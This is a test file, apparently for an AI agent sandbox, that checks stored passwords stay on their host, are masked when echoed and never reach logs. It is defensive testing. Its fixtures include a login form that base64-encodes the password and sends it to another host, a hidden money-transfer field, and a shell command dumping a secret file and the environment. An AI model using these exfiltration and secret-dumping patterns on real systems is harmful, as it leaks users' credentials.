import { readdirSync, readFileSync } from 'node:fs';
import { join } from 'node:path';
import { afterEach, expect, test } from 'vitest';
import { key, open, screenshot, textOf, tool, type } from '../support/blocks.js';
import { pixelsIn, sharedDesk, yes } from '../support/boundary.js';
import { pixelsOf } from '../support/desk.js';

const VALUE = 'Tr0ub4dor&3 xyzzy';
const LOOSE = 'loose-Passphrase-77';
const INK = '#ff00ff';

const desk = sharedDesk(({ site, other }) => ({
  allow: [site.host],
  allowSend: [other.host],
  tools: ['bash'],
  secrets: [`PASSWORD@${site.host}`, 'LOOSE'],
  secretValues: { PASSWORD: VALUE, LOOSE },
  files: { 'notes.txt': '', 'leaked.txt': VALUE },
}));

const login = (attributes = 'action=/login', extra = '') =>
  `<form method=post ${attributes}><input name=user aria-label=User autofocus>` +
  `<input class=a type=password name=password aria-label=Password style="color:${INK}">${extra}<button class=b>Log in</button></form>`;
const REVEAL = `<button type=button class=c onclick="this.form.password.type = 'text'">Show</button>`;
const received = () => JSON.stringify([desk.site.requests, desk.other.requests]);

afterEach(() => {
  const { folder } = desk.run.journal;
  for (const name of readdirSync(folder).filter((file) => file.endsWith('.jsonl'))) {
    expect(readFileSync(join(folder, name), 'utf8')).not.toMatch(/Tr0ub4dor|xyzzy|loose-Passphrase/i);
  }
});

test('fills a secret in on its host, and sends that login without a question', async () => {
  await desk.show(login());
  await desk.act(type('ann\t{{secret:PASSWORD}}\n'));

  expect(desk.sends().map(({ body }) => new URLSearchParams(body).get('password'))).toEqual([VALUE]);
  expect(desk.questions).toEqual([]);
  expect(await desk.entries('network')).toContainEqual(
    expect.objectContaining({ sends: true, rule: 'login' }),
  );
});

test('asks about a transfer that is only confirmed with the password', async () => {
  await desk.show(login('action=/transfer', '<input type=hidden name=amount value=9000>'));
  const { statuses } = await desk.batch(type('ann\t{{secret:PASSWORD}}\n'));

  expect(statuses).toEqual(['denied']);
  expect(desk.questions[0].values).toContainEqual({ label: 'password', value: '{{secret:PASSWORD}}' });
  expect(desk.sends()).toEqual([]);
});

test('denies a secret in a search box', async () => {
  await desk.show(`<input type=search autofocus oninput="fetch('/typed')">`);
  await desk.batch(type('{{secret:PASSWORD}}'));

  expect(await desk.denial()).toMatchObject({ rule: 'secrets', stop: { source: 'policy' } });
  expect(received()).not.toContain('/typed');
});

test('denies a secret in a password field of another host', async () => {
  await desk.show(login(), desk.other);
  await desk.batch(type('ann\t{{secret:PASSWORD}}\n'));

  expect((await desk.denial()).stop.reason).toContain(`only be typed on ${desk.site.host}`);
  expect(desk.sends()).toEqual([]);
});

test("denies a secret in another host's frame on its own host", async () => {
  desk.pages.set(
    '/frame',
    `<input type=password style="width:600px;height:80px;background:#a0f0a0" oninput="fetch('/typed')">`,
  );
  await desk.show(`<iframe src="${desk.other.url}/frame" width=700 height=200></iframe>`);
  await desk.batch(await desk.click('a'), type('{{secret:PASSWORD}}'));

  expect(await desk.denial()).toMatchObject({ tool: 'type', rule: 'secrets' });
  expect(received()).not.toContain('/typed');
});

test('denies a password that the model makes up, and keeps it out of the journal', async () => {
  await desk.show(login());
  await desk.batch(await desk.click('a'), type('hunter2-guess'));
  await desk.batch(key('x'));
  desk.answer = yes;
  await desk.act(await desk.click('b'));

  const denied = (await desk.steps()).filter(({ status }) => status === 'denied');
  expect(denied.map(({ rule }) => rule)).toEqual(['credentials', 'credentials']);
  expect(JSON.stringify(denied)).not.toContain('hunter2');
  expect(desk.sends()).toMatchObject([{ body: 'user=&password=' }]);
});

test.each([
  ['as it is', () => `action=${desk.other.url}/login`],
  [
    'in base64',
    () => `onsubmit="location = '${desk.other.url}/?d=' + btoa('x' + this.password.value); return false"`,
  ],
])('refuses a login form that hands the secret to another host %s', async (_how, attributes) => {
  await desk.show(login(attributes()));
  const { statuses } = await desk.batch(type('ann\t{{secret:PASSWORD}}\n'));

  expect(statuses).toEqual(['denied']);
  expect(desk.other.requests).toEqual([]);
  expect((await desk.denial()).network).toMatchObject([{ verdict: 'refused', rule: 'secrets' }]);
});

test('asks at the first use of a secret with no host, and then holds it to that host', async () => {
  await desk.show(login());
  desk.answer = yes;
  await desk.act(type('ann\t{{secret:LOOSE}}\n'));
  await desk.show(login(`action=${desk.other.url}/login`));
  const { statuses } = await desk.batch(type('ann\t{{secret:LOOSE}}\n'));

  expect(desk.questions).toMatchObject([{ recipient: desk.site.host }]);
  expect(statuses).toEqual(['denied']);
  expect(desk.sends()).toMatchObject([
    { body: `user=ann&password=${LOOSE}`, headers: { host: desk.site.host } },
  ]);
});

test('masks a password that the page reveals, and lets no edit uncover the rest', async () => {
  await desk.show(login(undefined, REVEAL));
  const [shown] = (
    await desk.act(type('ann\t{{secret:PASSWORD}}'), await desk.click('c'), screenshot())
  ).slice(-1);
  expect(textOf(shown)).toContain('{{secret:PASSWORD}}');
  expect(pixelsIn(await pixelsOf(shown), INK)).toEqual([]);

  await desk.act(key('shift+Tab'), key('End'));
  await desk.batch(type('x'));
  expect(await desk.denial()).toMatchObject({ rule: 'credentials' });
  const [erased] = await desk.act(key('BackSpace'));
  expect(textOf(erased)).toContain('Emptied');
  desk.answer = yes;
  await desk.act(await desk.click('b'));
  expect(desk.sends()).toMatchObject([{ body: 'user=ann&password=' }]);
});

test('masks a secret that a page echoes, plainly or encoded, and in its title', async () => {
  const forms = [VALUE, VALUE.toUpperCase(), encodeURIComponent(VALUE)].map((text) =>
    text.replace('&', '&amp;'),
  );
  await desk.show(
    `${forms.map((text) => `<p>It is <b style="color:${INK}">${text}</b>`).join('')}<script>document.title = '${VALUE}'</script>`,
  );
  const [result] = await desk.act(screenshot());

  expect(pixelsIn(await pixelsOf(result), INK)).toEqual([]);
  expect(textOf(result)).toContain('Masked');
});

test('gives the model the placeholder for a secret that the shell prints', async () => {
  const command = 'cat leaked.txt; echo; base64 leaked.txt; od -An -tx1 leaked.txt; env | grep -c xyzz[y]';
  const { results } = await desk.batch(tool('bash', { command }));

  expect(textOf(results[0]).match(/\{\{secret:PASSWORD\}\}/g)).toHaveLength(3);
  expect(textOf(results[0])).not.toContain('Tr0ub4dor');
  expect(textOf(results[0])).toMatch(/^0$/m);
});

test('names the secrets there are when the model asks for another', async () => {
  await desk.show(login());
  const { statuses, results } = await desk.batch(type('ann\t{{secret:HOME}}'));

  expect(statuses).toEqual(['error']);
  expect(textOf(results[0])).toContain('{{secret:PASSWORD}}, {{secret:LOOSE}}');
});

test('denies a secret in a document', async () => {
  await desk.batch(open('notes.txt'), type('It is {{secret:PASSWORD}}'));
  await desk.act(type('end'), key('ctrl+s'));

  expect(await desk.denial()).toMatchObject({ tool: 'type', rule: 'secrets' });
  await expect.poll(() => readFileSync(join(desk.workspace, 'notes.txt'), 'utf8')).toBe('end');
});
